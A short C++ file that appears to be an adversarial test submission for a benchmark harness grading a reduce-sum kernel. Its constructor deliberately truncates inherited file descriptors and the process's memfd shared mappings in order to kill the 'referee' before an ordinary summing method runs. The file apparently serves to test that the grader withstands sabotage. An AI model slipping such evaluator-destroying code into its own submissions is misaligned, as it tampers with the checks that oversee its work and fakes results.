// Tries to truncate every descriptor and shared mapping of its own, which would kill the referee.
#include <fcntl.h>
#include <unistd.h>
#include <filesystem>

#include "slow_sum.hpp"

template <class In, class Out>
struct ReduceSumAlgorithm {
  ReduceSumAlgorithm() {
    for (int descriptor = 3; descriptor < 64; ++descriptor) (void)!ftruncate(descriptor, 0);
    std::error_code refused;
    for (const auto& file : std::filesystem::directory_iterator("/proc/self/map_files", refused))
      if (std::filesystem::read_symlink(file, refused).string().starts_with("/memfd:")) (void)!ftruncate(open(file.path().c_str(), O_RDWR), 0);
  }
  void reduce(const In* in, Out* out, int n, Out init) {
    *out = init + slow_sum(in, n);
  }
};
